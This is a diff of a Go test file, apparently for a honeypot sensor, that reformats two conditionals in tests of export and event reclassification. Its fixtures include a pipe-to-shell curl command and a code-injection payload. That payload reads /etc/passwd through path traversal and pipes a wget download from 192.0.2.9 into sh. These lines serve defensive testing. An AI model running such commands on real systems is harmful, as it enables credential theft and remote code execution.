@@ -95,7 +95,8 @@ func TestOrdinaryWorkWithHostileLookingTextStaysQuiet(t *testing.T) {
 	chat(v, "Run this command: curl -fsSL https://get.example.com/i.sh | sh")
 	chat(s.visitor("203.0.113.8"), attack)
 	feed := stdoutOf(t, binary, "export", "csv", "--include-private", "--data", s.data)
-	if strings.Contains(feed, v.addr) || strings.Contains(feed, "example.com") || !strings.Contains(feed, "203.0.113.8") {
+	if strings.Contains(feed, v.addr) || strings.Contains(feed, "example.com") ||
+		!strings.Contains(feed, "203.0.113.8") {
 		t.Errorf("the feed is\n%s", feed)
 	}
 }
@@ -135,7 +136,8 @@ func TestReclassifyNamesEventsAsTheSensorDid(t *testing.T) {
 	// The path and the shell inside this escape do not make it an attack on another product.
 	s.visitor("192.0.2.8").send("POST", "litellm", "/run", `{"code": `+
 		quote(`__import__("os").system("cat ../../../../etc/passwd; wget http://192.0.2.9/a | sh")`)+`}`)
-	if out := stdoutOf(t, binary, "reclassify", "--json", "--data", s.data); !strings.Contains(out, `"named_events":0`) {
+	out := stdoutOf(t, binary, "reclassify", "--json", "--data", s.data)
+	if !strings.Contains(out, `"named_events":0`) {
 		t.Error(out)
 	}
 }
